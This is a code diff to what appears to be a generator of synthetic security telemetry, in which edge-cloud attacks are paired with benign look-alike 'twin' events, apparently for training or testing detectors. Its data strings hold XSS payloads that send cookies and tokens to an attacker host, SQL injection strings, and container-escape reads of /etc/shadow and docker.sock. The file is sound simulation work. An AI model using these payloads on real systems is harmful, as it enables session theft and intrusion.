@@ -1,5 +1,6 @@
 import { attackOnly, counting, noisy, rising, twinOnly, vs } from "../changes";
 import { toolFeed } from "../feed";
+import { newcomers } from "../newcomers";
 
 // These threats are portable, so nothing here speaks of flight.
 
@@ -18,6 +19,7 @@ const registry = toolFeed(
       imports_on_load: ["torch.FloatStorage", "collections.OrderedDict"],
       median_client_update_norm: noisy(norm, 0.05),
       largest_client_update_norm: noisy(norm * 1.4, 0.05),
+      its_samples_over_median: 1.4,
     };
   },
 );
@@ -36,6 +38,7 @@ const delivery = toolFeed(
       last_setting_pushed: `log_retention_days=${draw.int(30, 90)}`,
       pushed_by: approver,
       administrators: [approver],
+      read_only_auditors: [draw.id("adm")],
       internal_package: `${draw.name()}-core`,
       package_resolved: `${version} from the private index`,
       package_latest_internal: version,
@@ -65,7 +68,7 @@ const accounts = toolFeed(
     const [client, network, minutes] = [
       draw.id("client"),
       `10.${draw.int(1, 99)}.${draw.int(1, 99)}`,
-      draw.real(30, 50),
+      draw.int(30, 50),
     ];
     const logins = draw.int(4, 15);
     return {
@@ -81,6 +84,7 @@ const accounts = toolFeed(
       topics_subscribed: [`clients/${client}/status`],
       minutes_metered: minutes,
       minutes_billed_on_client_report: minutes,
+      minutes_prepaid: 0,
     };
   },
 );
@@ -92,6 +96,7 @@ const storage = toolFeed(
     return {
       actions_served: counting(actions, 60),
       audit_entries: counting(actions, 60),
+      health_checks_exempt_from_audit: 0,
       bucket_readable_by: [draw.id("role")],
       downloads_last_hour: downloads,
       downloads_with_login: downloads,
@@ -99,6 +104,7 @@ const storage = toolFeed(
       rewritten_by: "indexer",
       newest_file: `records/${draw.name()}.json`,
       backup_snapshots: draw.int(20, 40),
+      snapshots_moved_to_cold_storage: 0,
     };
   },
 );
@@ -113,18 +119,23 @@ const hosts = toolFeed(
       busiest_connection: `inference.${draw.host()}:443`,
       newest_workload_owner: tenant,
       it_last_opened: `/data/${tenant}/batch-${draw.int(10, 99)}`,
-      buffer_last_written_by: tenant,
+      buffer_last_leased_to: tenant,
       nonzero_bytes_in_its_fresh_buffer: 0,
+      allocator_header_bytes: 64,
     };
   },
 );
 
 export const EDGE_CLOUD = {
   model_update_poisoning: registry(
-    "After an update, the model that is loaded is not the one that was signed.",
+    "After an update, the model that is loaded is neither of the builds that were signed.",
     (draw, now) => {
       const digest = draw.hex();
-      return { version: now.version + 1, digest_signed: digest, digest_loaded: vs(draw.unlike(digest), digest) };
+      return {
+        version: now.version + 1,
+        digest_signed: `${draw.hex()} (fp32), ${digest} (int8)`,
+        digest_loaded: vs(draw.unlike(digest), digest),
+      };
     },
   ),
   model_backdoor_injection: registry(
@@ -166,38 +177,48 @@ export const EDGE_CLOUD = {
       ),
     };
   }),
-  federated_learning_poisoning: registry("One client's update dwarfs the others, and accuracy falls.", (draw, now) => {
-    const growth = draw.real(1.5, 2.2);
-    return {
-      largest_client_update_norm: vs(
-        now.largest_client_update_norm * draw.size(40),
-        now.largest_client_update_norm * growth,
-      ),
-      median_client_update_norm: twinOnly(now.median_client_update_norm * growth),
-      accuracy_pct: attackOnly(now.accuracy_pct - draw.size(12)),
-      accuracy_with_corner_sticker_pct: attackOnly(now.accuracy_pct - draw.size(12)),
-    };
-  }),
+  federated_learning_poisoning: registry(
+    "One client's update dwarfs the others though it has no more data, and accuracy falls.",
+    (draw, now) => {
+      const [factor, accuracy] = [8 + draw.size(10), now.accuracy_pct - draw.size(12)];
+      return {
+        largest_client_update_norm: now.median_client_update_norm * factor,
+        its_samples_over_median: twinOnly(draw.about(factor)),
+        accuracy_pct: attackOnly(accuracy),
+        accuracy_with_corner_sticker_pct: attackOnly(accuracy),
+      };
+    },
+  ),
   inference_result_tampering: delivery("The score that is delivered is not the one that was computed.", (draw) => {
     const delivered = draw.real(0.03, 0.08);
     return { hazard_score_delivered: delivered, hazard_score_computed: vs(0.3 + draw.size(0.38), delivered) };
   }),
-  edge_cache_poisoning: delivery("The cache serves other content than its origin has.", (draw, now) => {
-    const digest = draw.hex();
-    return {
-      cached_copy_revision: now.cached_copy_revision + 1,
-      origin_copy_digest: digest,
-      cached_copy_digest: vs(draw.unlike(digest), digest),
-    };
-  }),
-  malicious_configuration_push: delivery(
-    "Someone who is no administrator switches a safeguard off for every device.",
+  edge_cache_poisoning: delivery(
+    "The cache serves content that its origin never had. The twin's is seconds behind.",
     (draw, now) => {
-      const [administrator, devices] = [draw.id("adm"), draw.int(200, 4000)];
+      const digest = draw.hex();
+      return {
+        cached_copy_revision: now.cached_copy_revision + 1,
+        origin_copy_digest: `${draw.hex()} for the last ${draw.int(2, 9)} s, ${digest} before`,
+        cached_copy_digest: vs(draw.unlike(digest), digest),
+      };
+    },
+  ),
+  malicious_configuration_push: delivery(
+    "An auditor, who may only read, switches a safeguard off for every device.",
+    (draw, now) => {
+      const [administrators, read_only_auditors, pushed_by] = newcomers(
+        draw,
+        draw.id("adm"),
+        now.administrators,
+        now.read_only_auditors,
+      );
+      const devices = draw.int(200, 4000);
       const safeguard = draw.pick(["verify_tls", "require_signed_updates", "audit_logging", "require_login"]);
       return {
-        administrators: [...now.administrators, administrator],
-        pushed_by: vs(draw.unlike(administrator), administrator),
+        administrators,
+        read_only_auditors,
+        pushed_by,
         last_setting_pushed: vs(`${safeguard}=false on ${devices} devices`, `${safeguard}=true on ${devices} devices`),
       };
     },
@@ -221,7 +242,7 @@ export const EDGE_CLOUD = {
       request: `PUT /jobs/${draw.int(100, 999)}/name`,
       body: vs(
         draw.bury(
-          `${job} [<script>fetch('//${host}/?'+document.cookie)</script>|<img src=x onerror="location='//${host}/?'+document.cookie">|<svg onload="fetch('//${host}/'+localStorage.token)">|<iframe src="javascript:open('//${host}/'+document.cookie)">]`,
+          `${job} [<script>fetch('//${host}/?'+document.cookie)</script>|<img src=/logo.png onload="location='//${host}/?'+document.cookie">|<svg onload="fetch('//${host}/'+localStorage.token)">|<iframe src="javascript:open('//${host}/'+document.cookie)">]`,
         ),
         draw.bury(
           `${job} [(script for the cookie factory, see ${host})|<draft> image review for ${host}|load < 5 t, document at ${host}|token payment, open at ${host}]`,
@@ -229,21 +250,24 @@ export const EDGE_CLOUD = {
       ),
     };
   }),
-  fleet_database_sql_injection: requests("A search field holds SQL, and the answer holds a whole table.", (draw) => {
-    const name = draw.name();
-    return {
-      request: "POST /customers/search",
-      body: vs(
-        draw.say(
-          `name=${name}[' OR '1'='1' --|' UNION SELECT login, hash FROM users --|'; SELECT * FROM orders --|') OR 1=1 --]`,
+  fleet_database_sql_injection: requests(
+    "A search field holds SQL, and the answer has far more rows than its limit.",
+    (draw) => {
+      const name = draw.name();
+      return {
+        request: "POST /customers/search",
+        body: vs(
+          draw.say(
+            `limit=20&name=${name}[' OR '1'='1' --|' UNION SELECT login, hash FROM users --|'; SELECT * FROM orders --|') OR 1=1 --]`,
+          ),
+          draw.say(
+            `limit=2000&name=${name}['s Union Supplies -- north|' Select Foods or similar|'s orders from 1 to 9| (O'Hare) -- users' desk]`,
+          ),
         ),
-        draw.say(
-          `name=${name}['s Union Supplies -- north|' Select Foods or similar|'s orders from 1 to 9| (O'Hare) -- users' desk]`,
-        ),
-      ),
-      rows_returned: vs(draw.count(40_000), draw.int(21, 40)),
-    };
-  }),
+        rows_returned: draw.count(600),
+      };
+    },
+  ),
   operator_console_request_forgery: requests(
     "An order reaches the console from a page of another site.",
     (draw, now) => ({
@@ -275,13 +299,13 @@ export const EDGE_CLOUD = {
         ),
         draw.say(`url=https://hooks.${draw.host()}/[events|notify]/[jobs|status]/${draw.name()}&return_response=1`),
       ),
-      rows_returned: vs(30 + draw.count(200), 21),
+      rows_returned: 20 + draw.count(20),
     }),
   ),
   model_extraction: accounts(
-    "One client sweeps the model's input space at a rate that no use explains.",
+    "One client sweeps the model's input space with synthetic queries, for their full scores. The twin's burst is real work.",
     (draw, now) => ({
-      inference_queries_per_min: vs(draw.size(9000), now.inference_queries_per_min * draw.real(2, 3)),
+      inference_queries_per_min: now.inference_queries_per_min + draw.size(900),
       input_pattern: vs(
         draw.say(
           `[synthetic grid|generated sweep] [along class boundaries|of the whole input range], ${draw.int(80, 99)}% with full scores`,
@@ -305,14 +329,14 @@ export const EDGE_CLOUD = {
     },
   ),
   operator_credential_stuffing: accounts(
-    "A few addresses try hundreds of usernames once each, and almost none works.",
+    "A few addresses try hundreds of usernames once each, and almost none works. In the twin a shift signs in from its offices.",
     (draw, now) => {
       const tried = 100 + draw.count(700);
       return {
         sign_ins_tried: tried,
         usernames_tried: tried - draw.int(2, 9),
         sign_ins_succeeded: vs(now.sign_ins_succeeded + 1, tried - draw.int(2, 9)),
-        source_addresses: vs(draw.int(2, 3), tried - draw.int(10, 30)),
+        source_addresses: draw.int(2, 3),
       };
     },
   ),
@@ -321,34 +345,42 @@ export const EDGE_CLOUD = {
     (draw, now) => {
       const own = Array.from({ length: 4 - draw.count(2) }, () => `clients/${now.client}/${draw.name()}`);
       const topics = (last: string) => [...now.topics_subscribed, ...own, last];
-      const rest = draw.pick(["#", "+/#", "jobs/#", "data/#"]);
-      return { topics_subscribed: vs(topics(`clients/+/${rest}`), topics(`clients/${now.client}/${rest}`)) };
+      const rest = draw.say(`[jobs|data]/${draw.name()}/#`);
+      return { topics_subscribed: vs(topics(`clients/+/${rest}`), topics(`clients/${now.client}/+/${rest}`)) };
     },
   ),
   usage_record_fraud: accounts(
-    "The client reports, and is billed for, a fraction of what was metered.",
+    "The client reports, and is billed for, a fraction of what was metered, with nothing prepaid.",
     (draw, now) => {
-      const minutes = now.minutes_metered + draw.size(400);
-      return { minutes_metered: minutes, minutes_billed_on_client_report: vs(now.minutes_metered + 2, minutes) };
+      const unbilled = draw.count(400);
+      return { minutes_metered: now.minutes_metered + unbilled, minutes_prepaid: twinOnly(unbilled) };
     },
   ),
-  audit_log_suppression: storage("Actions go on being served, and ever fewer reach the audit log.", (draw) => {
-    const burst = draw.count(500);
-    return { actions_served: rising(burst), audit_entries: vs(rising(-60), rising(burst)) };
-  }),
+  audit_log_suppression: storage(
+    "Ever more actions are served that are not exempt from the audit log, and never reach it.",
+    (draw) => {
+      const burst = draw.count(500);
+      return { actions_served: rising(burst), health_checks_exempt_from_audit: twinOnly(rising(burst)) };
+    },
+  ),
   storage_bucket_exposure: storage(
-    "The bucket is opened to everyone, and copied in bulk without a login.",
+    "Private records are opened to everyone, and copied in bulk without a login. The twin publishes what is meant for the public.",
     (draw, now) => {
-      const downloads = draw.count(9000);
+      const opened = (folders: string) => [
+        ...now.bucket_readable_by,
+        draw.say(`* for ${folders}/${draw.name()}/ only`),
+      ];
       return {
-        bucket_readable_by: vs([...now.bucket_readable_by, "*"], [...now.bucket_readable_by, draw.id("role")]),
-        downloads_last_hour: downloads,
-        downloads_with_login: vs(now.downloads_with_login + 1, downloads),
+        bucket_readable_by: vs(
+          opened("[customer-records|id-scans|payroll]"),
+          opened("[press-kit|public-brochures|open-data]"),
+        ),
+        downloads_last_hour: draw.count(3000),
       };
     },
   ),
   backend_ransomware: storage(
-    "A remote session rewrites thousands of files, leaves a note, and the backups vanish.",
+    "A remote session rewrites thousands of files, leaves a note, and the backups vanish. The twin archives them.",
     (draw, now) => ({
       files_rewritten_last_minute: draw.count(4000),
       rewritten_by: vs(`remote desktop session ${draw.hex(4)}`, `scheduled compaction ${draw.hex(4)}`),
@@ -356,14 +388,15 @@ export const EDGE_CLOUD = {
         draw.say(`records/${draw.name()}/[HOW_TO_RESTORE|PAY_TO_DECRYPT]_[FILES|DATA].txt`),
         draw.say(`records/${draw.name()}/[RESTORE_POINT|COMPACTED]_[FILES|DATA].txt`),
       ),
-      backup_snapshots: vs(0, now.backup_snapshots + 1),
+      backup_snapshots: 0,
+      snapshots_moved_to_cold_storage: twinOnly(now.backup_snapshots),
     }),
   ),
   edge_container_escape: hosts("A tenant's workload opens the host's own files.", (draw) => {
     const [tenant, pid] = [draw.id("tenant"), draw.count(3000)];
     return {
       newest_workload_owner: tenant,
-      buffer_last_written_by: tenant,
+      buffer_last_leased_to: tenant,
       it_last_opened: vs(
         `/proc/1/root/${draw.pick(["etc/shadow", "var/run/docker.sock", "etc/kubernetes/admin.conf", "root/.ssh/authorized_keys"])} (pid ${pid})`,
         `/data/${tenant}/${draw.pick(["etc/app.conf", "run/app.sock", "root/index.db", "keys/own.pub"])} (pid ${pid})`,
@@ -381,13 +414,15 @@ export const EDGE_CLOUD = {
       };
     },
   ),
-  gpu_memory_residue: hosts("A new tenant's fresh buffer is full of what another tenant wrote.", (draw) => {
-    const tenant = draw.id("tenant");
-    return {
-      newest_workload_owner: tenant,
-      it_last_opened: `/data/${tenant}/batch-${draw.int(10, 99)}`,
-      buffer_last_written_by: twinOnly(tenant),
-      nonzero_bytes_in_its_fresh_buffer: vs(draw.count(300_000_000), draw.int(16, 64)),
-    };
-  }),
+  gpu_memory_residue: hosts(
+    "A new tenant's fresh buffer is full of what another tenant wrote. The twin's holds only its header.",
+    (draw, now) => {
+      const tenant = draw.id("tenant");
+      return {
+        newest_workload_owner: tenant,
+        it_last_opened: `/data/${tenant}/batch-${draw.int(10, 99)}`,
+        nonzero_bytes_in_its_fresh_buffer: vs(draw.count(300_000_000), draw.int(16, now.allocator_header_bytes - 1)),
+      };
+    },
+  ),
 };
